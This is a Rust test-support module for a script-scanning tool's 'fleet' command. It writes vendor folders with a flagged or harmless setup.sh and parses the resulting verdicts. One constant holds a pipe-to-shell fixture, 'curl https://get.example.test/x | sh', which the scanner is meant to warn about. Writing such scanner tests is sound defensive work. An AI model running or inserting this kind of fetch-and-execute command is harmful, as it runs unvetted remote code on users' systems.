//! `fumehood fleet`

mod auditing;
mod changes;
mod lists;
mod page;
mod resuming;
mod shards;

use std::process::Command;

use serde_json::Value;

use crate::support::{BINARY, Lab, Review, write};

/// A static review warns of it, and `--fail-on=warning` makes that a failure.
pub const SCRIPT: &str = "curl https://get.example.test/x | sh\n";

/// With the lab's registry and policy, and without probes.
pub fn command(lab: &Lab, arguments: &[&str]) -> Command {
    let mut command = lab.bare_command(BINARY);
    command.arg("fleet").args(arguments).envs(lab.registry.variables()).env("FUMEHOOD_NO_PROBES", "true");
    command.envs(lab.path("policy.toml").exists().then_some(("FUMEHOOD_POLICY", "policy.toml")));
    command
}

/// Reads the targets of `list.txt`.
pub fn scan(lab: &Lab, out: &str, more: &[&str]) -> Review {
    lab.run(command(lab, &["list.txt", "--static-only", "--fail-on=warning", "--out", out]).args(more))
}

/// A folder with one script, which has a finding or is harmless.
pub fn vendor(lab: &Lab, name: &str, is_bad: bool) {
    write(&lab.path(&format!("{name}/setup.sh")), if is_bad { SCRIPT } else { "true\n" });
}

pub fn record(lab: &Lab, out: &str) -> Value {
    serde_json::from_slice(&std::fs::read(lab.path(out).join("fleet.json")).unwrap()).unwrap()
}

/// Each target with its verdict.
pub fn verdicts(record: &Value) -> Vec<String> {
    let line = |row: &Value| format!("{} {}", row["target"].as_str().unwrap(), row["verdict"].as_str().unwrap());
    record["targets"].as_array().unwrap().iter().map(line).collect()
}

/// Each target's verdict, and the ids of its findings.
pub fn identities(record: &Value) -> Vec<(String, Vec<Value>)> {
    let ids = |row: &Value| row["findings"].as_array().into_iter().flatten().map(|it| it["id"].clone()).collect();
    verdicts(record).into_iter().zip(record["targets"].as_array().unwrap().iter().map(ids)).collect()
}

pub fn audit(lab: &Lab, out: &str) -> Review {
    lab.run(lab.bare_command(BINARY).args(["audit", out]))
}
